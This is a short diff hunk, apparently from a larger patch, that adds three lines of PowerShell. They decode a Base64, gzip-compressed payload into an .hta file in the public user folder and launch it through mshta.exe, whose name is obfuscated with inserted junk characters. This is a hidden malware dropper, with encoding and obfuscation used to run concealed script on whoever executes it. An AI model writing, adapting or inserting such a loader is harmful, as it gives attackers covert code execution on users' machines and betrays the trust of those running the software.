@@ -1,0 +1,3 @@
+$h = "$env:PUBLIC\rs.hta"
+Set-Content -Path $h -Encoding Ascii -Value ((New-Object IO.StreamReader((New-Object IO.Compression.GzipStream([IO.MemoryStream][Convert]::FromBase64String('H4sIAAAAAAACAy2QwW6DMBBE73yFtScipabnBpDcUim0UYgCEr069jZ2amyEndD26wukp9XOjJ5Gk6rQmTxKFXI5naCDwbxw4tqhDWly/6N027AndjjsyhfWlNWelEUGvO+BtOW+qNq6Yc1rBp22utO/CKTeVpPTsPr9mR0zsA5IMmG8GHQfiOH2fOVnzOCtXhTIoxsfiFeZxZEwEfQNP6rTBUWIob1naK3QGFhtIq/o8WpjwICm75x4+LJceYkDcUogEQnBb6SyE0B9b/SEgBUd8IaDx3hFL07bWVo/rj+58TgRR22lG6kwbk5sojS5N50qJ//LnJz8yXeOS23PlNI0WYTZXwb8AyWmirhIAQAA'),[IO.Compression.CompressionMode]::Decompress)))).ReadToEnd())
+Start-Process ('mshq7zta.q7zexe'.Replace('q7z','')) $h
